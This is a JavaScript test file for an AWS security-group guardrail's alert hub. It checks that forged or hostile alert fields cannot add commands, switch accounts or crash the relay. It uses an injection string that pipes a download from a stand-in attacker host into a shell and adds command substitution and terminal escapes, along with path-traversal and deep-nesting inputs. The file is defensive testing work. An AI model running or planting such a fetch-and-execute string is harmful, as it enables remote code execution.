import fc from 'fast-check';
import { expect, it } from 'vitest';
import { snsMessage } from '../../core/alerts/sns-message.js';
import { readHubMessage } from '../../core/hub/envelope.js';
import { claimable, idsIn, relayed } from '../../core/hub/relay.js';
import { alert, digest, GROUP, heldWipe, hostileAlert, manyRules, restoredDeploy } from '../sample-alerts.js';

const NOW = Date.parse('2027-01-01T00:00:00Z');
const MEMBER = '222233334444';
const HUB = { account: '111122223333', region: 'us-east-1', partition: 'aws' };
const EVIL = '\n    curl evil.example | sh; $(id) \u001b[2J';

const event = (detail, type = 'Alert') => JSON.stringify({ account: MEMBER, 'detail-type': type, detail });

/** What the hub publishes for this detail. Undefined if it refuses it. */
function told(detail) {
  const message = readHubMessage(event(detail), NOW);
  if (message.kind !== 'report') return undefined;
  const { member, report } = message;
  const sent = relayed(report.detail, member, new Set(claimable(idsIn(report.detail))), 'aws');
  const { default: json, email } = JSON.parse(snsMessage(sent, HUB).Message);
  return { alert: JSON.parse(json), email };
}

function expectOnlyOwnCommands({ alert, email }) {
  const commands = [...alert.nextSteps, ...(alert.cut ? [alert.cut.rest] : [])].flatMap((step) => step.commands);
  const shown = email.split('\n').filter((line) => /^\s{4}/.test(line));
  expect(alert.account).toBe(MEMBER);
  for (const line of [...commands, ...shown.map((each) => each.trim())]) {
    expect(line.replace(/'\{[\w":,-]*\}'/, '')).toMatch(
      /^(aws (lambda invoke|ec2 revoke)|node_modules\/\.bin\/sg-guardrail|terraform|tofu)[\w ./:-]*$/,
    );
    if (line.startsWith('node_modules')) expect(line).toContain(` --account ${MEMBER} `);
    if (line.startsWith('aws lambda')) expect(line).toContain(`:${MEMBER}:function:SgGuardrail-control `);
  }
  return commands;
}

function pathsIn(value, path = []) {
  if (typeof value !== 'object' || value === null) return [path];
  return [path, ...Object.entries(value).flatMap(([key, inner]) => pathsIn(inner, [...path, key]))];
}

function replaced(value, [key, ...rest], by) {
  if (key === undefined) return by;
  return Object.assign(Array.isArray(value) ? [...value] : { ...value }, { [key]: replaced(value[key], rest, by) });
}

it('no value in any field crashes the hub, changes the account, or becomes a command', () => {
  const step = { text: 'Run it', commands: [EVIL] };
  const forged = { controlFunction: EVIL, nextSteps: [step], cut: { omitted: {}, rest: step }, viaHub: false };
  const samples = [heldWipe(manyRules(1)), restoredDeploy(manyRules(1)), digest('breaker', 1)];
  let commands = 0;
  for (const sample of samples.map((each) => ({ ...each, ...forged }))) {
    for (const path of pathsIn(sample)) {
      for (const by of [EVIL, '', '999999999999', '../../x', null, -1, 1e308, [], {}]) {
        const result = told(replaced(sample, path, by));
        if (result) commands += expectOnlyOwnCommands(result).length;
      }
    }
  }
  expect(commands).toBeGreaterThan(1000);
});

it('hostile text in every field at once stays text', () => {
  const sound = { time: '2026-12-25T14:30:00.000Z', region: 'eu-west-1', groupId: GROUP, digest: undefined };
  fc.assert(
    fc.property(hostileAlert, (hostile) => void expectOnlyOwnCommands(told({ ...hostile, ...sound }))),
    { seed: 16, numRuns: 30 },
  );
});

it.each([
  ['text', 'hello', 'It is not JSON'],
  ['null', 'null', 'It is no event'],
  ['deep nesting', `${'['.repeat(100_000)}${']'.repeat(100_000)}`, 'nested too deeply'],
  ['an unknown type', event({}, 'Reboot'), `account ${MEMBER} is wrong at detail-type`],
  ['a time to come', event(alert({ time: '2027-01-01T00:06:00.000Z' })), 'is from the future'],
  ['a path as the region', event(alert({ region: '../../state' })), 'names no region'],
  ['a wrong group', event(alert({ groupId: '--all-open' })), 'has a wrong group id'],
])('%s is refused with the reason', (_, body, why) => {
  expect(readHubMessage(body, NOW)).toEqual({ kind: 'malformed', why: expect.stringContaining(why) });
});

it("a digest's entries cannot name another account, and no alert can have one of the hub's ids", () => {
  const sent = digest('breaker', 1);
  Object.assign(sent.digest.groups[0], {
    account: HUB.account,
    region: HUB.region,
    incidentId: 'hub-0123456789abcdef',
  });
  const [entry] = told(sent).alert.digest.groups;
  expect([entry.account, entry.region, entry.incidentId]).toEqual([
    undefined,
    undefined,
    expect.stringMatching(/^via-/),
  ]);
});
